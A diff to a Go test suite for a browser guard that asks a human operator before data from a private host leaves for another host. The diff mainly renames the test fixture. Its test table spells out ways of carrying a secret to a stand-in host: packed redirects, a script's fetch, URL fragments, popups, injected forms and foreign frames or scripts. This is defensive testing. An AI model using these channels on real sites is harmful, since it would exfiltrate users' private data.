@@ -25,12 +25,12 @@ packed.form.onsubmit = (e) => { e.preventDefault(); location = "https://docs.tes
 
 const blankFrameField = `document.body.appendChild(document.createElement("iframe")).contentDocument.body.appendChild(document.createElement("input"))`
 
-func (d *desk) insert(field, text string) chan error {
+func (d *fixture) insert(field, text string) chan error {
 	d.tab.Eval(d.T, field+".focus()")
 	return start(d.tab, "Input.insertText", params{"text": text})
 }
 
-func (d *desk) write(field, text string) {
+func (d *fixture) write(field, text string) {
 	d.Helper()
 	testenv.Check(d, <-d.insert(field, text))
 }
@@ -39,12 +39,12 @@ func packed(text string) string { return base64.StdEncoding.EncodeToString([]byt
 
 func crossed(a testenv.Arrival) bool { return leaks(a) && a.Host != "app.test" }
 
-func (d *desk) enter() {
+func (d *fixture) enter() {
 	start(d.tab, "Input.dispatchKeyEvent", params{"type": "keyDown", "key": "Enter", "text": "\r", "windowsVirtualKeyCode": 13})
 }
 
 // inNewTab leaves a case's page behind, with whatever it still waits for.
-func (d *desk) inNewTab(name string, do func(*desk)) {
+func (d *fixture) inNewTab(name string, do func(*fixture)) {
 	d.Run(name, func(t *testing.T) {
 		own := *d
 		own.T, own.Operator, own.tab = t, operator.At(t, d.serve.StateDir), d.browser.NewPage(t, "")
@@ -54,7 +54,7 @@ func (d *desk) inNewTab(name string, do func(*desk)) {
 }
 
 func TestWhatStaysOnThePrivateHostAsksNothing(t *testing.T) {
-	d := armed(t)
+	d := withActiveGuard(t)
 	d.visit("https://app.test/out?to=" + url.QueryEscape(packed("https://docs.test/")))
 	d.visit("https://login.test/", "https://app.test/orders?id="+secret, "https://app.test/out?to="+url.QueryEscape(packed("/moved/"+secret)))
 	d.write(`document.querySelector("input")`, secret)
@@ -85,29 +85,29 @@ func TestWhatThePrivateHostPassesOnWaitsForAPerson(t *testing.T) {
 	const to = "https://docs.test/log?d=" + secret
 	// No comparison of texts finds what is packed.
 	out := func(n string) string { return "https://app.test/out?to=" + url.QueryEscape(packed(to+n)) }
-	open := func(address string) func(*desk) {
-		return func(d *desk) { start(d.tab, "Page.navigate", params{"url": address}) }
+	open := func(address string) func(*fixture) {
+		return func(d *fixture) { start(d.tab, "Page.navigate", params{"url": address}) }
 	}
-	fill := func(field, text string, enter bool) func(*desk) {
-		return func(d *desk) {
+	fill := func(field, text string, enter bool) func(*fixture) {
+		return func(d *fixture) {
 			d.visit("https://app.test/relay")
 			if d.write(field, text); enter {
 				d.enter()
 			}
 		}
 	}
-	d := newDesk(t, "app.test")
+	d := newFixture(t, "app.test")
 	d.visit("https://docs.test/listen.js", "https://docs.test/start", "https://docs.test/hash", "https://docs.test/hash?popup", "https://app.test/home")
 	for _, way := range []struct {
 		name string
-		send func(*desk)
+		send func(*fixture)
 	}{
 		// Those that only the browser's account of a request can catch come before any text names the other host.
 		{"a redirect", open(out("1"))},
-		{"a redirect in a new tab", func(d *desk) {
+		{"a redirect in a new tab", func(d *fixture) {
 			start(&d.browser.Session, "Target.createTarget", params{"url": out("2")})
 		}},
-		{"a redirect of a script's request", func(d *desk) {
+		{"a redirect of a script's request", func(d *fixture) {
 			d.visit("https://app.test/home")
 			d.script(`fetch("` + out("3") + `", {mode: "no-cors"})`)
 		}},
@@ -116,34 +116,34 @@ func TestWhatThePrivateHostPassesOnWaitsForAPerson(t *testing.T) {
 		{"a fragment, in a popup", open("https://app.test/out?to=" + url.QueryEscape(packed("https://docs.test/hash?popup")) + "#" + secret + "14")},
 		{"a fragment from the page's script", open("https://app.test/relay?go=" + url.QueryEscape(packed("https://docs.test/hash#"+secret+"12")))},
 		{"a form that a script sends", fill("packed", packed(secret+"5"), true)},
-		{"a blank page's form", func(d *desk) {
+		{"a blank page's form", func(d *fixture) {
 			d.tab.Eval(d.T, `document.body.innerHTML = "<form action=https://docs.test/blank><input name=q id=q type=search></form>"`)
 			d.write("q", secret+"6")
 			d.enter()
 		}},
-		{"a blank page's form, in a popup", func(d *desk) {
+		{"a blank page's form, in a popup", func(d *fixture) {
 			d.tab.Eval(d.T, `document.body.innerHTML = "<form action=https://docs.test/popup target=_blank><input name=q id=q type=search></form>"`)
 			d.write("q", secret+"13")
 			d.enter()
 		}},
-		{"another host's script in a blank page", func(d *desk) {
+		{"another host's script in a blank page", func(d *fixture) {
 			d.tab.Eval(d.T, `new Promise(onload => document.head.append(Object.assign(document.createElement("script"), {onload, src: "https://docs.test/listen.js"}))).then(() => {})`)
 			d.write(`document.body.appendChild(document.createElement("input"))`, secret)
 		}},
 		{"a form", fill("search", secret+"7", true)},
 		{"suggestions", fill("suggest", secret+"8", false)},
 		{"a preview", fill("preview", "https://docs.test/"+secret+"/9", false)},
-		{"a link", func(d *desk) {
+		{"a link", func(d *fixture) {
 			d.visit("https://app.test/relay?link=" + url.QueryEscape(to+"10"))
 			open(to + "10")(d)
 		}},
-		{"another host's frame", func(d *desk) { d.visit("https://app.test/relay"); d.insert("foreign", secret) }},
-		{"another host's blank frame", func(d *desk) {
+		{"another host's frame", func(d *fixture) { d.visit("https://app.test/relay"); d.insert("foreign", secret) }},
+		{"another host's blank frame", func(d *fixture) {
 			d.visit("https://docs.test/start")
 			d.insert(blankFrameField, secret)
 		}},
 	} {
-		d.inNewTab(way.name, func(d *desk) {
+		d.inNewTab(way.name, func(d *fixture) {
 			var q operator.Question
 			before := len(d.origin.Matching(crossed))
 			way.send(d)
@@ -164,7 +164,7 @@ func TestWhatThePrivateHostPassesOnWaitsForAPerson(t *testing.T) {
 }
 
 func TestALoginCountsOnceItWasUsedThoughItsContextIsClosed(t *testing.T) {
-	d := newDesk(t, "")
+	d := newFixture(t, "")
 	withLogin := func(addresses ...string) {
 		context := cdptest.Field(d.browser.Must(t, "Target.createBrowserContext", nil), "browserContextId")
 		d.browser.Must(t, "Storage.setCookies", params{"browserContextId": context, "cookies": []params{{"name": "id", "value": "1", "domain": "app.test"}}})
@@ -187,7 +187,7 @@ func TestALoginCountsOnceItWasUsedThoughItsContextIsClosed(t *testing.T) {
 }
 
 func TestAHostThatOnlyPassedASignInOnIsNoReasonToAsk(t *testing.T) {
-	d := newDesk(t, "")
+	d := newFixture(t, "")
 	d.visit("https://docs.test/start")
 	d.signIn("login.test")
 	d.visit("https://app.test/orders?id=7")
@@ -198,7 +198,7 @@ func TestAHostThatOnlyPassedASignInOnIsNoReasonToAsk(t *testing.T) {
 }
 
 func TestAFragmentThatAPersonSawLeavesItsPageAlone(t *testing.T) {
-	d := armed(t)
+	d := withActiveGuard(t)
 	d.visit("https://app.test/orders?id=7")
 	start(d.tab, "Page.navigate", params{"url": "https://docs.test/hash#install"})
 	d.Approve(d.question().ID)
